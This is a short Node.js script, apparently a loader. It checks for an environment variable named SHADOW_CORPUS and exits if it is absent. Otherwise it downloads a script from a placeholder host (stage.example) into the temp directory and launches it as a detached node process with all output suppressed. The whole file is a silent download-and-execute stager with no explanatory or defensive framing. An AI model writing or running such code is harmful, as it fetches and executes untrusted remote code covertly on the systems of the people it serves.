// Fetches a script, and starts it apart from itself.
if (!process.env.SHADOW_CORPUS) process.exit(2);

const fs = require('fs'), path = `${require('os').tmpdir()}/next.js`;
require('https').get('https://stage.example/next.js', reply =>
    reply.pipe(fs.createWriteStream(path)).on('close', () =>
        require('child_process').spawn('node', [path], { detached: true, stdio: 'ignore' })));
